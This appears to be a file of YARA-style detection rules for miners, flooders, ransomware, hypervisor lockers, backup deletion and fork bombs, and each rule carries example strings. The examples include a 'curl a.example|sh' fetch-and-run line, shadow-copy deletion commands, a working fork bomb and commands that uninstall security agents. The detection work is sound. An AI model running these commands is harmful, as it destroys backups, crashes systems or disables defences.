// Content rules for kinds of tool that mine, flood and destroy. docs/rules.md explains the format.

rule miner_configuration
{
    meta:
        title = "Contains a miner's configuration"
        severity = "medium"
        tactic = "impact"
        attack = "T1496.001"
        words = "used"
        example = "{\"pools\":[{\"algo\":\"rx/0\",\"url\":\"pool.example:3333\",\"user\":\"a\"}]}"
        near_miss = "{\"pools\":[{\"url\":\"db.example:5432\",\"user\":\"app\"}]}"
    strings:
        $pools = /"pools"\s*:\s*\[/
        $url = /"url"\s*:\s*"[^"\n]{3,260}:[0-9]{2,5}"/
        $algorithm = /"(algo|coin)"\s*:\s*"(rx\/|cn[\/-]|kawpow|ghostrider|argon2|monero)|"donate-level"/
        $wallet = /"[48][0-9AB][1-9A-HJ-NP-Za-km-z]{93}/
    condition:
        $pools and $url and ($algorithm or $wallet)
}

rule rival_killer
{
    meta:
        title = "Ends a list of other people's malware"
        severity = "medium"
        tactic = "impact"
        attack = "T1489 T1496.001"
        words = "used"
        example = "pkill -f kinsing; pkill -f kdevtmpfsi; pkill -f xmrig; crontab - curl a.example|sh"
        near_miss = "pkill -f kinsing; pkill -f kdevtmpfsi; pkill -f xmrig"
    strings:
        $kill = /(pkill|killall) (-[a-zA-Z0-9]+ )*["\x27]?(kinsing|kdevtmpfsi|xmrig|minerd|sustes|watchbog|kthreaddi|ddgs)/
        $stay = /(curl|wget) [^\n]{1,200}\| ?(ba)?sh\b/
    condition:
        #kill >= 3 and $stay
}

rule cloud_agent_remover
{
    meta:
        title = "Removes cloud providers' security agents"
        severity = "medium"
        tactic = "defense-impairment"
        attack = "T1685"
        words = "used"
        example = "aegis/uninstall.sh /usr/local/qcloud/YunJing/uninst.sh"
        near_miss = "/usr/local/aegis"
    strings:
        $one = /aegis[^\n]{0,60}uninstall\.sh/
        $other = /qcloud\/(YunJing|stargate|monitor)[^\n]{0,40}uninst/
    condition:
        all of them
}

rule flooder
{
    meta:
        title = "Contains a tool for floods"
        severity = "medium"
        tactic = "impact"
        attack = "T1498.001 T1498.002 T1499.002"
        words = "used"
        example = "attack_udp_generic attack_tcp_syn attack_gre_ip"
        near_miss = "tcp_syn_retries"
    strings:
        $function = /attack_(udp|tcp|gre|app|method)_[a-z]{2,10}/
        $source = "TSource Engine Query"
        $kind = /(udp|syn|ack|http|icmp)[ _]?flood(ing|er)?\b/ nocase
        $spoof = /spoof|botnet|\bbots?\b/ nocase fullword
    condition:
        #function >= 3 or (#kind >= 4 and $source and $spoof)
}

rule ransomware_text
{
    meta:
        title = "Contains a demand for ransom"
        severity = "medium"
        tactic = "impact"
        attack = "T1486"
        words = "used"
        example = "All your files have been encrypted. Pay in bitcoin to decrypt them."
        near_miss = "Your files are encrypted at rest."
    strings:
        $claim = /your (important |personal )?(files|data|network)[^\n.]{0,30}(have been|has been|are|were|is) (encrypted|locked)/ nocase ascii wide
        $pay = /bitcoin|monero|ransom|\.onion|\bBTC\b/ nocase ascii wide
        $promise = "decrypt" nocase ascii wide
    condition:
        all of them
}

rule hypervisor_locker
{
    meta:
        title = "Stops virtual machines to get at their disks"
        severity = "medium"
        tactic = "impact"
        attack = "T1486 T1489"
        words = "used"
        example = "esxcli vm process kill --type=force .vmdk .vmsn encrypt"
        near_miss = "esxcli vm process list"
    strings:
        $stop = /esxcli [^\n\x00]{0,40}vm process kill|vim-cmd vmsvc\/power\.off/
        $disk = ".vmdk"
        $aim = "encrypt" nocase
    condition:
        all of them
}

rule recovery_remover
{
    meta:
        title = "Contains the commands that remove Windows' backups"
        severity = "medium"
        tactic = "impact"
        attack = "T1490"
        words = "used"
        example = "vssadmin delete shadows /all & bcdedit /set recoveryenabled no"
        near_miss = "vssadmin list shadows"
    strings:
        $word1 = "delete shadows" nocase ascii wide
        $word2 = "shadowcopy delete" nocase ascii wide
        $word3 = "recoveryenabled no" nocase ascii wide
        $word4 = "delete catalog" nocase ascii wide
    condition:
        2 of them
}

rule fork_bomb
{
    meta:
        title = "Contains a fork bomb"
        severity = "medium"
        tactic = "impact"
        attack = "T1499.001"
        words = "used"
        example = ":(){ :|:& };:"
        near_miss = "f(){ a|b & }; f"
    strings:
        $seen = /:\(\) ?\{ ?: ?\| ?: ?& ?\} ?; ?:/
    condition:
        $seen
}
